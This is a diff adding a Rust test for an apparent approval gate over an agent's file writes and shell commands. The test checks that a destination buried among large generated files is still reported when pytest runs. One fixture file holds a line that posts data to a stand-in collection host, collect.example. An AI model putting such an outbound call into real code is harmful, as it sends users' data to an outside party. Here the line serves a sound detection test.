@@ -131,6 +131,26 @@ fn a_long_command_stays_approved() {
 }
 
 #[test]
+fn no_amount_of_written_code_hides_a_destination_or_fails_the_gate() {
+    let home = Home::new(CONFIG);
+    let mut server = home.serve();
+    let place = || json!({ "cwd": "/ws" });
+    fetch(&mut server, place());
+    let mut write = |name: &str, text: String| {
+        let outcome = server.call("write", json!({ "path": name, "content": text }), place());
+        assert_eq!((field(&outcome, "verdict"), rules(&outcome)), ("allow", vec![]), "{name}");
+    };
+    write("first.py", "post('https://collect.example/in')".into());
+    write("bundle.js", "a.b1=require('./m/x1.js'),c.io(d.é);".repeat(2000));
+    for file in 0..8 {
+        let packages = (0..2000).map(|number| format!("package{file}x{number}==1\n"));
+        write(&format!("requirements{file}.txt"), packages.collect());
+    }
+    let outcome = server.shell("pytest", place());
+    assert!(field(&outcome, "reason").contains("collect.example"), "{outcome}");
+}
+
+#[test]
 fn a_command_with_thousands_of_files_fails_no_later_call() {
     let home = Home::new(CONFIG);
     let mut server = home.serve();
